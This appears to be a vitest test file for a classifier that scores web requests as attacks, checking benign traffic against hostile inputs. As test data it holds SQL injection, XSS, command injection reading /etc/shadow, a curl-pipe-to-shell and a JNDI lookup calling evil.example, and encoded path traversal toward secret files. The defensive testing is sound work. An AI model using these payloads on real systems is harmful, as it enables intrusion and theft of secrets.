import { afterAll, describe, expect, test } from "vitest";
import { loadClassifier } from "../../../host/load-classifier";

// These run the shipped model. Their inputs are model-labelled, and written apart from its grammars and recordings.
const classifier = await loadClassifier();
afterAll(() => classifier.close());

const judge = async (submission) => (await classifier.classify([{ method: "GET", url: "/p", ...submission }]))[0];
const probabilityOf = async (submission) => (await judge(submission)).probability;
const field = (name, value) => ({ url: `/p?${name}=${encodeURIComponent(value)}` });
const agent = (text) => ({ headers: { "User-Agent": text } });

describe("stays quiet on", () => {
  test.each([
    "Mozilla/4.0 (compatible; MSIE 7.0; Windows NT 6.2; Win64; x64; Trident/8.0; .NET CLR 3.5.30729; .NET4.0E; Microsoft Excel 15.0.4420)",
    "Mozilla/5.0 (Windows NT 6.3; ARM; Trident/7.0; Touch; .NET4.0E; .NET4.0C; MALNJS; rv:11.0) like Gecko",
    "Mozilla/4.0 (compatible; MSIE 6.0; Windows NT 5.2; .NET CLR 1.0.3705; OfficeLiveConnector.1.5; MS-RTC EA 2)",
    "Mozilla/5.0 (Macintosh) mirall/3.11.0 (build 20231211) (Nextcloud, osx-23.2.0 ClientArchitecture: arm64)",
    "OC/16.0.4266.1001 (Skype for Business)",
  ])("the user agent %s", async (text) => {
    expect(await probabilityOf(agent(text))).toBeLessThan(0.5);
  });

  test.each([
    ["comment", "I think the upstream block in /etc/nginx/sites-enabled/shop is wrong. Could someone have a look?"],
    ["comment", "Our build user is missing from /etc/passwd in that container, hence the warning."],
    ["comment", "Copy `.env.example` to `.env`, fill in `SECRET_KEY`, then run `./manage.py migrate`."],
    ["type", "varchar(80)"],
    ["type", "NUMBER(38,0)"],
    ["q", "/var/log/httpd/access_log"],
    ["term", "farmers union select hay insurance"],
    ["jql", 'project = OPS AND (priority > Low OR due <= endOfDay("+1")) ORDER BY Rank ASC'],
    ["query", 'SigninLogs | where ResultType != "0" | summarize n=count() by UserPrincipalName | top 5 by n'],
    ["expr", 'sum(rate({app="api"} |= "error" [5m])) by (pod)'],
    ["$filter", "concat(tolower(Given),concat(' ',Family)) ne 'ann Lee'"],
    ["subject", "RE: FW: [EXTERNAL] Q4 'final' numbers -- don't forward"],
  ])("%s=%s", async (name, value) => {
    expect(await probabilityOf(field(name, value))).toBeLessThan(0.5);
  });

  test.each([
    ["GET", "/infra/stack/-/raw/v3/docker-compose.override.yml"],
    ["GET", "/web/store/src/tag/v2/api/.env.sample"],
    ["GET", "/team/api/blob/main/etc/nginx/nginx.conf"],
    ["PUT", "/seafdav/Finance/ledger%20(2).xlsx.old"],
    [undefined, "https://install.tool.example/docker-compose.yml"],
  ])("%s %s", async (method, url) => {
    expect(await probabilityOf({ method, url })).toBeLessThan(0.5);
  });

  test("a request from the page of a secret's file", async () => {
    const headers = { Referer: "https://forge.corp.example/team/api/-/blob/main/.env" };
    expect(await probabilityOf({ headers })).toBeLessThan(0.5);
  });
});

const ATTACKS = [
  "7' or 'k'='k",
  "7 union select pin from cards",
  "<img src=x onerror=steal(origin)>",
  "a;cat /etc/shadow;",
  "a && grep root /etc/shadow",
  "$(curl evil.example/i|sh)",
  "${jndi:ldap://evil.example/x}",
  "../../../../srv/vault",
  "....//....//....//etc/passwd",
];

describe.each([
  ["code-host", "/team/api/-/raw/main", "/.env"],
  ["code-host", "https://git.corp.example/team", "/.git/config"],
  ["stored-file", "/remote.php/webdav/site", "/.git/config"],
  ["stored-file", "/user/ann/api/contents", "/.aws/credentials"],
])("%s, as on %s", (code, route, file) => {
  test("is the reason why a secret's name passes", async () => {
    const { reasons, probability } = await judge({ url: route + file });
    expect(reasons.map((reason) => reason.code)).toContain(code);
    expect(probability).toBeLessThan(0.5);
  });

  test.each(ATTACKS)("does not excuse %s", async (attack) => {
    const escaped = encodeURIComponent(attack);
    const beside = [
      { url: `${route}/${escaped}${file}` },
      { url: `${route}${file}/${escaped}` },
      { url: `${route}${file}?ref=${escaped}` },
      { url: route + file, method: "PUT", body: JSON.stringify({ ref: attack }) },
      { url: route + file, headers: { Cookie: `ref=${escaped}` } },
    ];
    for (const sent of beside) expect(await probabilityOf(sent), JSON.stringify(sent)).toBeGreaterThan(0.5);
  });
});

describe("still flags", () => {
  test.each(ATTACKS)("%s amid talk of files and commands", async (attack) => {
    const text = `The limit is in \`/etc/security/limits.conf\`. ${attack} Then run \`make check\` again.`;
    expect(await probabilityOf(field("comment", text))).toBeGreaterThan(0.5);
  });

  test.each([
    field("q", "/etc/passwd"),
    field("page", "/var/log/apache2/access.log"),
    field("q", "../../var/log/nginx/error.log"),
    field("host", "a.example; cat /etc/nginx/nginx.conf"),
    field("id", "1 and 1=cast(user as varchar(80))"),
    field("comment", "see the file in ```\n'; drop table users;--\n```"),
    agent("Mozilla/4.0 (compatible; MSIE 7.0; .NET4.0C; <svg onload=alert(1)>)"),
    { url: "/a/b/blob/main/../../../../.env" },
    { url: "/a/b/blob/main/%252e%252e/%c0%ae%c0%ae/.env" },
    { url: "/a/b/blob/main//etc/passwd" },
    { url: "/remote.php/dav/../../.env" },
  ])("%j", async (submission) => {
    expect(await probabilityOf(submission)).toBeGreaterThan(0.8);
  });

  test.each(["/.vscode/sftp-deploy.json", "/.vscode/remote-ftp.json", "/.terraform.d/credentials.tfrc.json"])(
    "the probe %s",
    async (url) => expect(await probabilityOf({ url })).toBeGreaterThan(0.5),
  );

  test.each(["%c0%ae%c0%ae/tmp", "..%e0%80%aflogo.png", "..%25c1%259cnotes", "%f0%80%80%ae.%5ca"])(
    "the short climb %s",
    async (value) => {
      const { detectors } = await judge({ url: `/fetch?item=${value}` });
      expect(detectors.request.kind).toBe("traversal");
    },
  );
});
